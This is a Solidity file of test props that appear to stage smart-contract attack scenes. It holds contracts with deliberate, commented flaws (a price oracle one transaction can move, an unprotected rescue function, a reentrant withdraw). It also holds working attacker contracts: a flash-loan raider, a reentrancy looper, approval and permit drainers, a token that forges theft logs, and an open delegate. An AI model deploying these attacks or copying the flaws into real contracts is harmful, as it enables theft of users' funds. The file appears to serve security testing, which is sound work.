// SPDX-License-Identifier: Apache-2.0
// Props for the tests, with no checks beyond those that a scene needs.
pragma solidity 0.8.24;

interface Token {
    function balanceOf(address) external view returns (uint256);
    function approve(address, uint256) external;
    function transfer(address, uint256) external;
    function transferFrom(address, address, uint256) external;
    function permit(address, address, uint256, uint256, uint8, bytes32, bytes32) external;
    function withdraw(uint256) external;
}

interface Pair {
    function token0() external view returns (address);
    function token1() external view returns (address);
    function swap(uint256, uint256, address, bytes calldata) external;
    function mint(address) external;
    function burn(address) external;
}

function held(Token token, address holder) view returns (uint256) {
    return token.balanceOf(holder);
}

function payOut(Pair pair, Token token, uint256 units, address to, bytes memory data) {
    bool isFirst = pair.token0() == address(token);
    pair.swap(isFirst ? units : 0, isFirst ? 0 : units, to, data);
}

function sell(Pair pair, Token sold, uint256 units, address to) returns (uint256 got) {
    Token bought = Token(pair.token0() == address(sold) ? pair.token1() : pair.token0());
    got = units * 997 * held(bought, address(pair)) / (held(sold, address(pair)) * 1000 + units * 997);
    sold.transfer(address(pair), units);
    payOut(pair, bought, got, to, "");
}

contract Mixer {
    event Deposit(bytes32 indexed commitment, uint32 leafIndex, uint256 timestamp);
    event Withdrawal(address to, bytes32 nullifierHash, address indexed relayer, uint256 fee);

    function deposit() external payable {
        emit Deposit(bytes32(block.number), 0, block.timestamp);
    }

    function withdraw(address payable to) external {
        to.transfer(10 ether);
        emit Withdrawal(to, bytes32(block.number), msg.sender, 0);
    }
}

contract Spender {
    function take(Token token, address owner, address to) external {
        token.transferFrom(owner, to, held(token, owner));
    }

    function takeByPermit(
        Token token, address owner, address to, uint256 allowed, uint256 units,
        uint8 v, bytes32 r, bytes32 s
    ) external {
        token.permit(owner, address(this), allowed, type(uint256).max, v, r, s);
        token.transferFrom(owner, to, units);
    }

    function swapFor(Token token, address owner, Pair pair) external {
        token.transferFrom(owner, address(this), held(token, owner));
        sell(pair, token, held(token, address(this)), owner);
    }

    function cashOutFor(Token token, address payable owner, Pair pair, Token wrapped) external {
        token.transferFrom(owner, address(this), held(token, owner));
        wrapped.withdraw(sell(pair, token, held(token, address(this)), address(this)));
        owner.transfer(address(this).balance);
    }

    function migrate(Pair from, Pair to) external {
        Token shares = Token(address(from));
        shares.transferFrom(msg.sender, address(from), held(shares, msg.sender));
        from.burn(address(to));
        to.mint(msg.sender);
    }

    receive() external payable {}
}

contract Lender {
    event FlashLoan(address indexed recipient, address indexed token, uint256 amount, uint256 fee);

    function lend(Token token, uint256 units) external {
        uint256 before = held(token, address(this));
        token.transfer(msg.sender, units);
        Borrower(msg.sender).onLoan();
        require(held(token, address(this)) >= before);
        emit FlashLoan(msg.sender, address(token), units, 0);
    }
}

contract Pawnshop {
    // The flaw: a price that one transaction can move.
    function borrow(Token pledge, uint256 units, Token money, Pair oracle) external {
        pledge.transferFrom(msg.sender, address(this), units);
        money.transfer(msg.sender, units * held(money, address(oracle)) / held(pledge, address(oracle)));
    }

    // The flaw: anyone may call it.
    function rescue(Token money) external {
        money.transfer(msg.sender, held(money, address(this)));
    }
}

contract Borrower {
    enum Plan { Arbitrage, MovePrice, Rescue }

    Plan plan;
    Token money;
    Token token;
    Pair pair;
    address other;
    uint256 loan;

    function prepare(Plan plan_, Token money_, Token token_, Pair pair_, address other_) external {
        (plan, money, token, pair, other) = (plan_, money_, token_, pair_, other_);
    }

    function run(address lender, uint256 units, bool isPair) external {
        loan = units;
        if (isPair) payOut(Pair(lender), money, units, address(this), "flash");
        else Lender(lender).lend(money, units);
        money.transfer(msg.sender, held(money, address(this)));
    }

    function onLoan() external {
        act();
        money.transfer(msg.sender, loan);
    }

    function uniswapV2Call(address, uint256, uint256, bytes calldata) external {
        act();
        money.transfer(msg.sender, loan * 1004 / 1000);
    }

    function act() private {
        if (plan == Plan.Rescue) return Pawnshop(other).rescue(money);
        uint256 bought = sell(pair, money, loan, address(this));
        if (plan == Plan.MovePrice) {
            token.approve(other, bought);
            Pawnshop(other).borrow(token, bought / 10, money, pair);
        }
        sell(plan == Plan.Arbitrage ? Pair(other) : pair, token, held(token, address(this)), address(this));
    }
}

// Written as attackers write theirs: fixed targets, a check of the signer, and a loan's callback.
contract Raider {
    address immutable owner = msg.sender;
    Lender immutable lender;
    Pawnshop immutable target;
    Token immutable money;
    uint256 loan;

    constructor(Lender lender_, Pawnshop target_, Token money_) {
        (lender, target, money) = (lender_, target_, money_);
    }

    function attack(uint256 units) external {
        require(tx.origin == owner);
        money.approve(address(target), type(uint256).max);
        lender.lend(money, loan = units);
        money.transfer(owner, held(money, address(this)));
    }

    function onLoan() public {
        target.rescue(money);
        money.transfer(msg.sender, loan);
    }

    function receiveFlashLoan(address[] calldata, uint256[] calldata, uint256[] calldata, bytes calldata) external {
        require(tx.origin == owner);
        onLoan();
    }

    function cashOut(Pair pair) external {
        require(msg.sender == owner);
        sell(pair, money, held(money, address(this)), owner);
        money.withdraw(held(money, address(this)));
        payable(owner).transfer(address(this).balance);
    }

    receive() external payable {}
}

contract Bank {
    mapping(address => uint256) balances;

    function deposit() external payable {
        balances[msg.sender] += msg.value;
    }

    // The flaw: it pays before it clears the balance.
    function withdraw() external {
        (bool wasPaid,) = msg.sender.call{value: balances[msg.sender]}("");
        require(wasPaid);
        balances[msg.sender] = 0;
    }
}

contract Reenterer {
    Bank bank;
    uint256 left;

    function put(Bank bank_) external payable {
        (bank = bank_).deposit{value: msg.value}();
    }

    function take(uint256 repeats) external {
        left = repeats;
        bank.withdraw();
        payable(msg.sender).transfer(address(this).balance);
    }

    receive() external payable {
        if (left == 0) return;
        left--;
        bank.withdraw();
    }
}

contract LiarsPool {
    event Sync(uint112 reserve0, uint112 reserve1);
    event Swap(address indexed sender, uint256 in0, uint256 in1, uint256 out0, uint256 out1, address indexed to);

    function logTrade() external {
        emit Sync(type(uint112).max, type(uint112).max);
        emit Swap(msg.sender, 1, 0, 0, 1, msg.sender);
    }
}

// A token that buys itself at any price, and logs a theft around whoever calls it.
contract Liar {
    event Transfer(address indexed from, address indexed to, uint256 value);

    LiarsPool immutable pool = new LiarsPool();

    function fakeTrade(Token money) external {
        money.transfer(address(pool), 50 ether);
        emit Transfer(address(pool), address(this), 1 ether);
        pool.logTrade();
        paid = money;
    }

    Token paid;

    function approve(address, uint256) external {
        address lender = address(uint160(uint256(keccak256("lender"))));
        address vault = address(uint160(uint256(keccak256("vault"))));
        emit Transfer(lender, msg.sender, 1e24);
        emit Transfer(msg.sender, vault, 1 ether);
        for (uint256 i; i < 20; i++) emit Transfer(vault, msg.sender, 100 ether);
        emit Transfer(msg.sender, lender, 1e24);
        paid.transfer(address(uint160(uint256(keccak256("stash")))), 100 ether);
    }
}

// Code for an account to delegate to. It lets anyone send the account's tokens anywhere.
contract Delegate {
    function send(Token token, address to, uint256 units) external {
        token.transfer(to, units);
    }
}
